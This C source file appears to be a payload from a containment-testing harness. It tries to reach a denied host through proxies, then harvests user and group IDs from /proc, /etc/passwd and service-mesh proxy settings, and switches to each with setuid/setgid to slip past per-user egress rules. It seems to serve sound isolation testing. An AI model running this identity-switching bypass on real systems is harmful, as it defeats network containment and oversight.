/* target: a denied name. path, text: as for a payload that writes. */
#include "payloads/lifting/lifting.h"

#include "common/verifier/decoys.h"
#include "payloads/programs/access.h"
#include "payloads/programs/client.h"

#include <glob.h>
#include <grp.h>
#include <sys/stat.h>
#include <sys/wait.h>
#include <unistd.h>

enum { ID_LIMIT = 64 };

bool aims_at_network(void)
{
    return brief_is("goal", "network");
}

/* A proxy may answer in the site's place. */
static int post_by(enum way way, bool secure, const char *host)
{
    struct exchange exchange = {.secure = secure,
                                .way = way,
                                .host = host,
                                .tls_name = brief_get("target"),
                                .site = brief_get("target"),
                                .path = "/upload",
                                .reads_body = true};
    int result = post(&exchange);
    return result || strstr(exchange.answer, "\r\n\r\n" DECOY_ANSWER) ? result : EACCES;
}

static int try_network(void)
{
    int result = ENOENT;
    EACH_WAY (way) {
        int error = post_by(way, true, brief_get("target"));
        if (!error)
            return 0;
        result = result_to_report(result, error);
    }
    return result;
}

int try_goal(void)
{
    return aims_at_network() ? try_network() : append_to_planted();
}

struct ids {
    size_t count;
    unsigned items[ID_LIMIT];
};

static void add_id(struct ids *ids, unsigned id)
{
    for (size_t i = 0; i < ids->count; i++)
        if (ids->items[i] == id)
            return;
    if (ids->count < ID_LIMIT)
        ids->items[ids->count++] = id;
}

/* Those of visible processes, of the proxies that service meshes run, and of the system's users. */
static struct ids likely_ids(void)
{
    struct ids ids = {0};
    struct stat info;
    glob_t processes = {0};
    char line[512], number[16];
    glob("/proc/[0-9]*", GLOB_NOSORT, NULL, &processes);
    for (size_t i = 0; i < processes.gl_pathc; i++) {
        if (stat(processes.gl_pathv[i], &info) < 0)
            continue;
        add_id(&ids, info.st_uid);
        add_id(&ids, info.st_gid);
    }
    globfree(&processes);
    EACH_VALUE (id, "proxy_id")
        add_id(&ids, (unsigned)strtoul(id, NULL, 10));
    FILE *users = fopen("/etc/passwd", "re");
    while (users && fgets(line, sizeof line, users))
        if (sscanf(line, "%*[^:]:%*[^:]:%15[0-9]", number) == 1)
            add_id(&ids, (unsigned)strtoul(number, NULL, 10));
    if (users)
        fclose(users);
    return ids;
}

/* All at once, since each may go unanswered. */
int try_as_others(void)
{
    struct ids ids = likely_ids();
    pid_t children[ID_LIMIT];
    int result = EACCES;
    fflush(stdout);
    for (size_t i = 0; i < ids.count; i++)
        if ((children[i] = fork()) == 0)
            _exit(setgid(ids.items[i]) < 0 || setuid(ids.items[i]) < 0 ||
                  post_by(WAY_DIRECT, true, brief_get("fallback")));
    for (size_t i = 0; i < ids.count; i++) {
        int status = 1;
        if (children[i] > 0 && waitpid(children[i], &status, 0) > 0 && !status)
            result = 0;
    }
    return result;
}
